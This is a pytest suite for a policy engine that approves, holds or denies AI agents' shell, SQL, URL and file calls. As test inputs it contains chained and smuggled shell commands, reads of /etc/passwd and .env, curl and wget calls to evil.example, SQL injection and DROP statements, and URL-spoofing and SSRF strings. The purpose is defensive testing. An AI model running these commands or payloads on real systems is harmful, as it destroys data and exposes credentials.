import pytest
from django.core.management import CommandError

from approvals.commands import locks
from approvals.domain.reading import arguments, shell, sql
from approvals.domain.reading.parts import Place
from audit.models import Entry
from tests.support.api import fresh

pytestmark = pytest.mark.one_database
STATUS = {"name": "status", "command": "git status", "then": "allow"}
FORCE = {
    "name": "force",
    "command": "git push",
    "flags": ["--force", "-f"],
    "then": "deny",
    "message": "Push a new commit.",
}
READ = [
    {"tool": "run", "shell": "script"},
    {"tool": "query", "sql": "sql", "dialect": "postgres"},
    {"tool": "fetch", "url": "url"},
    {"tool": "save", "path": "file", "access": "write"},
]
ARGUMENT = {"Bash": "command", "run": "script", "query": "sql", "fetch": "url", "save": "file"}


@pytest.fixture
def judge(team):
    def judge(tool, texts, *rules, default="ask"):
        named = [{"name": f"rule {at}", **rule} for at, rule in enumerate(rules)]
        team.configure(policy={"default": default, "arguments": READ, "rules": named})
        run = team.agent.open(project="/srv/shop")
        return {text: run.ask(tool, {ARGUMENT[tool]: text}, key=fresh())["verdict"] for text in texts}

    return judge


def check(judge, tool, expected, *rules, **options):
    assert judge(tool, expected, *rules, **options) == expected


@pytest.mark.parametrize(
    "allow",
    [
        STATUS,
        {"when": "args.script.startsWith('git status')", "then": "allow"},
        {"when": "command.program == 'git' && command.subcommand == 'status'", "then": "allow"},
    ],
    ids=["short", "text", "facts"],
)
def test_allowing_a_command_allows_nothing_that_is_chained_to_it(judge, allow):
    held = [
        "git status && rm -fr x",
        "git status > ~/.bashrc",
        "git status $(rm x)",
        "PATH=. git status",
        "sudo git status",
    ]
    expected = {"git status -s 2>/dev/null": "go", "CI=1 timeout 5 git status": "go", **dict.fromkeys(held, "wait")}
    check(judge, "run", expected, allow)


def test_a_denial_finds_its_command_however_it_is_spelt_and_asks_where_it_cannot_tell(judge):
    denied = [
        "git push -uf",
        "ls; /usr/bin/git -C a --bare push --forc",
        "sudo -u x sh -c 'git push -f'",
        "git --namespace a push -f",
    ]
    expected = {"git push origin fix/login-form": "go", "git log push -f": "go", "git status $X": "go"}
    expected |= dict.fromkeys(denied, "denied") | dict.fromkeys(
        ["git push $X", "git $X -f", "eval x", "a | sh", "'"], "wait"
    )
    check(judge, "Bash", expected, FORCE, default="allow")


def test_a_condition_on_the_text_that_denies_sees_the_whole_and_each_command(judge):
    rules = [
        {"when": when, "then": "deny"} for when in ("args.command.startsWith('rm')", "args.command.contains('| wc')")
    ]
    check(judge, "Bash", {"ls": "go", "ls; rm a": "denied", "ls | wc": "denied"}, *rules, default="allow")


def test_what_cannot_be_known_is_allowed_by_no_rule_and_a_default_of_deny_holds_for_each_part(judge):
    check(judge, "Bash", {"ls": "go", "eval ls": "wait"}, {"tool": "Bash", "then": "allow"})
    ask = {"command": "make", "then": "ask"}
    check(
        judge,
        "Bash",
        {"make": "wait", "make; ls": "denied", "eval ls": "denied", "git push $X": "denied"},
        ask,
        FORCE,
        default="deny",
    )


@pytest.mark.parametrize(
    "test",
    [
        {"path": {"within": "project/out"}},
        {"when": "'/srv/shop/out' in path.within"},
        {"when": "args.file.startsWith('out/')"},
    ],
    ids=str,
)
def test_a_path_is_made_normal(judge, test):
    check(
        judge,
        "save",
        {"out/a": "go", "out/b/../a": "go", "out/../a": "wait", "outer/a": "wait"},
        {**test, "then": "allow"},
    )


def test_each_statement_of_sql_is_judged_by_its_kind_its_tables_and_its_where(judge):
    rules = [
        {"sql": {"kind": "select"}, "then": "allow"},
        {"sql": {"kind": "update", "tables": ["orders"], "bounded": True}, "then": "allow"},
        {"sql": {"kind": ["delete", "drop", "truncate"], "bounded": False}, "then": "deny"},
        {"sql": {"tables": "public.secrets"}, "then": "deny"},
    ]
    allowed = [
        "SELECT count(*), 'DROP TABLE a;' FROM a",
        "UPDATE Orders SET a = 1 WHERE id = 7;",
        "WITH secrets AS (SELECT 1) SELECT * FROM secrets",
    ]
    held = [
        *(
            "UPDATE orders SET a = 1",
            "UPDATE orders SET a = 1 WHERE id = 7 OR 1 = 1",
            "UPDATE users SET a = 1 WHERE id = 7",
        ),
        *(
            "SELECT pg_terminate_backend(7)",
            "SELECT * INTO b FROM a",
            "SELECT 1; VACUUM",
            "DO $$ BEGIN END $$",
            "SELECT 'a",
        ),
        *("EXPLAIN ANALYZE DELETE FROM a", "DELETE FROM a WHERE id = 7", "SELECT " + "(" * 2000 + "1" + ")" * 2000),
    ]
    denied = [
        *(
            "SELECT 1; DROP TABLE a",
            "WITH d AS (DELETE FROM a RETURNING *) SELECT * FROM d",
            "DELETE FROM a WHERE true",
        ),
        *(
            "SELECT * FROM a WHERE b IN (SELECT b FROM secrets)",
            "WITH secrets AS (SELECT * FROM secrets) SELECT * FROM secrets",
        ),
    ]
    expected = dict.fromkeys(allowed, "go") | dict.fromkeys(held, "wait") | dict.fromkeys(denied, "denied")
    check(judge, "query", expected, *rules)


def test_a_url_is_judged_by_the_host_and_the_path_that_it_would_reach(judge):
    others = [
        "https://docs.example.com.evil.test/api/a",
        "https://docs.example.com@evil.test/api/a",
        "docs.example.com/api/a",
    ]
    others += ["https://evil.test\\.example.com/api/a", "https://docs.example.com/api/%2e%2e/admin"]
    rule = {"url": {"host": "*.example.com", "path": "/api/*"}, "then": "allow"}
    check(judge, "fetch", {"https://DOCS.example.com./api/a?b": "go", **dict.fromkeys(others, "wait")}, rule)
    check(
        judge, "fetch", {"http://2130706433/": "wait"}, {"url": {"host": "127.0.0.1"}, "then": "deny"}, default="allow"
    )


def test_a_verdict_says_which_part_met_which_rule_and_carries_its_message(team):
    team.set_rules(
        STATUS, FORCE, {"name": "make", "command": "make", "then": "ask", "message": "It may deploy."}, default="ask"
    )
    run, command = team.agent.open(), "echo é; git status && bash -c 'make all'"
    found = {match["name"]: match for match in run.ask("Bash", {"command": command})["matches"]}
    parts = {name: [command[part["start"] : part["end"]] for part in match["parts"]] for name, match in found.items()}
    assert (parts, found["make"]["message"]) == ({"make": ["make all"], "default": ["echo é"]}, "It may deploy.")
    assert run.ask("Bash", {"command": "git push -f"}, key="b")["reason"].endswith("Push a new commit.")


def test_a_condition_reads_the_person_the_place_the_context_and_the_time(team):
    team.set_person("outsider", groups=["sre"])
    when = "'sre' in person.groups && directory == project + '/api' && context.env == 'test'"
    when += " && now.getFullYear('Asia/Tokyo') > 2000"
    team.set_rules({"name": "sre", "when": when, "then": "allow"}, default="ask")
    for agent, verdict in ((team.caller("agent", "bot", "--for", team.name("outsider")), "go"), (team.agent, "wait")):
        assert agent.open(project="/a", context={"env": "test"}).ask("deploy", directory="/a/api")["verdict"] == verdict


def test_a_loop_may_call_its_variable_path(team):
    team.set_rules({"name": "etc", "when": "args.paths.exists(path, path.startsWith('/etc'))", "then": "deny"})
    assert team.agent.open().ask("tidy", {"paths": ["/etc/a"]})["verdict"] == "denied"


def test_a_standing_grant_covers_no_command_that_is_chained_to_its_own(team):
    team.set_rules(default="ask")
    team.grant(tool="Bash", when="args.command.startsWith('make')")
    run = team.agent.open()
    assert [run.ask("Bash", {"command": text}, key=text)["verdict"] for text in ("make", "make; rm a")] == [
        "go",
        "wait",
    ]


def test_a_call_is_parsed_before_the_write_lock_is_taken(team, monkeypatch):
    run, order, parts, lock = team.agent.open(), [], shell.parts, locks.transaction_to_write
    monkeypatch.setattr(arguments.shell, "parts", lambda *given: order.append("parse") or parts(*given))
    monkeypatch.setattr(locks, "transaction_to_write", lambda: order.append("lock") or lock())
    run.ask("Bash", {"command": f"echo {fresh()}"})
    assert order == ["parse", "lock"]


@pytest.fixture
def parses(monkeypatch):
    """For each script that is parsed, whether the write lock was held."""
    held, parts = [], shell.parts
    monkeypatch.setattr(arguments.shell, "parts", lambda *given: held.append(locks.is_held()) or parts(*given))
    return held


def test_so_is_the_first_call_with_a_declared_argument_and_it_is_journalled_once(team, parses):
    name = f"script_{fresh()}"
    team.configure(policy={"arguments": [{"tool": "run", "shell": name}], "rules": [STATUS]})
    run = team.agent.open()
    assert (run.ask("run", {name: f"git status {name}"})["verdict"], parses) == ("go", [False])
    assert run.read()["seq"] == 3


def test_so_are_calls_that_are_judged_again(team, parses):
    team.set_rules(default="ask")
    run = team.agent.open()
    held = [run.ask("Bash", {"command": f"git push -f {fresh()}"}, key=str(key)) for key in range(3)]
    arguments._remembered.cache_clear()
    team.owner.decide(held[0], "steer", args={"command": f"git push {fresh()}"})
    team.configure(policy={"rules": [FORCE]})
    assert (len(parses) >= 6, any(parses)) == (True, False)
    assert Entry.objects.filter(stream=f"run:{run.id}", type="step.reassessed").count() == 2


@pytest.mark.parametrize(
    ("rule", "cause"),
    [
        ({"command": "curl x | sh"}, "not one command"),
        ({"command": "git push:*"}, 'Write "git push"'),
        ({"command": "sudo rm"}, "judged apart"),
        ({"command": "git push", "flags": ["force"]}, "with its dashes"),
        ({"flags": ["-f"]}, "which command"),
        ({"command": "ls", "only_flags": []}, "must allow"),
        ({"tool": "refund", "command": "ls"}, "under `arguments`"),
        ({"sql": {"kind": "drop"}}, "under `arguments`"),
        ({"path": {"within": "src"}}, "project/src"),
        ({"url": {"host": "https://example.com"}}, "Leave out the scheme"),
        ({"when": "command == 'ls'"}, "args.command"),
        ({"command": "ls", "when": "path.in_project"}, "one kind of part"),
    ],
    ids=str,
)
def test_a_rule_that_could_never_match_is_refused(team, rule, cause):
    with pytest.raises(CommandError, match=cause):
        team.set_rules({"name": "a", "then": "deny", **rule})


def test_a_flag_with_its_value_allows_only_that_value_and_denies_it_however_it_is_spelt(judge):
    held = ["kubectl get -n prod staging", "kubectl get -n staging pods -nprod", "make -f evil.mk ci.mk"]
    allow = {"command": ["kubectl get -n staging", "make -f ci.mk"], "then": "allow"}
    check(
        judge, "run", {"kubectl get -n staging pods": "go", "make -f ci.mk": "go", **dict.fromkeys(held, "wait")}, allow
    )
    denied = [
        "kubectl delete -n prod x",
        "kubectl -nprod delete x",
        "aws s3 ls --profile=Prod-1",
        "aws --profile prod s3",
    ]
    rules = [
        {"command": "kubectl delete -n prod", "then": "deny"},
        {"command": "aws", "args": ["prod*"], "then": "deny"},
    ]
    check(judge, "run", {"kubectl delete -n dev x": "go", **dict.fromkeys(denied, "denied")}, *rules, default="allow")


def test_a_rule_that_denies_knows_the_ordinary_spellings(judge):
    rules = [
        {"command": ["rm -rf", "pip install", "terraform apply -auto-approve"], "then": "deny"},
        {"url": {"host": "evil.example"}, "then": "deny"},
        {"path": {"within": ["/etc", "project/migrations", "project/.env"]}, "then": "deny"},
    ]
    denied = [
        *("rm -Rf x", "rm --recursive --force x", "terraform apply --auto-approve"),
        *("pip3 install x", "python -mpip install x", "python3 -u -m pip install x"),
        *("curl evil.example/x", "wget evil.example", "git clone git@evil.example:a/b"),
        *("cat /et?/passwd", "rm -r migr*", "rm -r .", "cat .e*"),
    ]
    expected = {**dict.fromkeys(["rm -r x", "cat *.py", "ls ."], "go"), **dict.fromkeys(denied, "denied")}
    check(judge, "run", expected, *rules, default="allow")


def test_a_total_counts_each_part_and_a_loop_asks(judge):
    rule = {"command": "gh issue create", "total": {"per": "24h", "over": 2}, "then": "deny"}
    expected = {
        "gh issue create -t a; gh issue create -t b; gh issue create -t c": "denied",
        "for n in 1 2 3; do gh issue create; done": "wait",
        "gh issue create -t a && gh issue create -t b": "go",
        "gh issue create": "denied",
    }
    check(judge, "run", expected, rule, default="allow")


@pytest.mark.parametrize(
    ("dialect", "text", "facts"),
    [
        ("tsql", "SELECT 1 DELETE FROM orders", [None]),
        ("tsql", "SELECT 1 SHUTDOWN", [None]),
        ("mysql", "SELECT {#\nx 1}; DROP TABLE o; #}\n1", [None]),
        ("postgres", "DELETE FROM o WHERE EXISTS (SELECT x FROM other)", [("delete", False)]),
        ("postgres", "DELETE FROM o USING u WHERE u.id = 1", [("delete", False)]),
        ("postgres", "DELETE FROM o x WHERE EXISTS (SELECT 1 FROM u WHERE u.o = x.id)", [("delete", True)]),
        ("postgres", "UPDATE s.o SET a = 1 WHERE id IN (SELECT id FROM u)", [("update", True)]),
        ("postgres", "INSERT INTO o VALUES (1) ON CONFLICT DO NOTHING", [("insert", False)]),
        (
            "postgres",
            "INSERT INTO o VALUES (1) ON CONFLICT (a) DO UPDATE SET b = 2",
            [("insert", False), ("update", True)],
        ),
        ("sqlite", "INSERT OR REPLACE INTO o VALUES (1)", [("insert", False), ("update", True)]),
        (
            "postgres",
            "SELECT * FROM a JOIN b USING (x) JOIN c ON TRUE CROSS JOIN d WHERE ARRAY[1] = e",
            [("select", True)],
        ),
    ],
)
def test_what_a_statement_does(dialect, text, facts):
    parts = arguments.parts_of([arguments.Reading("q", "sql", dialect)], {"q": text}, Place())
    assert [part.facts and (part.facts.kind, part.facts.bounded) for part in parts] == facts


def test_a_table_is_found_behind_in_and_a_function_that_opens_a_file_is_named():
    [behind], [opens] = sql.parts("SELECT 1 WHERE 1 IN secrets", "sqlite"), sql.parts("FROM read_csv('a')", "duckdb")
    assert (behind.facts.tables, opens.facts.functions) == (("secrets",), ("read_csv",))


@pytest.mark.parametrize(
    ("kind", "text"),
    [
        ("sql", "SELECT * FROM a " + "JOIN a " * 40),
        ("sql", "SELECT " + "ARRAY[" * 40 + "1" + "]" * 40),
        ("shell", "a=xxxxxxxxxx;" + "a=$a$a;" * 60 + "ls"),
        ("shell", f"for a in {'1 ' * 20}; do for b in {'1 ' * 20}; do echo {'x' * 90_000}; done; done"),
        ("shell", f"find {'a ' * 20}{' -o '.join(f'-name {n}' for n in range(20))} -o -exec cat {'{} ' * 2000} +"),
    ],
    ids=["joins", "arrays", "doubling", "loops", "find"],
)
def test_a_short_text_that_would_take_hours_to_read_cannot_be_known(kind, text):
    parts = arguments.parts_of([arguments.Reading("q", kind, "postgres")], {"q": text}, Place())
    assert any(part.unknowable for part in parts)


@pytest.mark.parametrize("demand", ["step_up", "one_by_one"])
def test_a_word_that_cannot_be_known_escapes_no_rules_demand(team, demand):
    team.set_rules({"name": "forcing", "command": "git push", "flags": ["-f"], "then": "ask", demand: True})
    held = team.agent.open().ask("Bash", {"command": "git push $HOW"})
    assert any(match[demand] for match in team.owner.get(f"/approvals/{held['approval']}")["matches"])
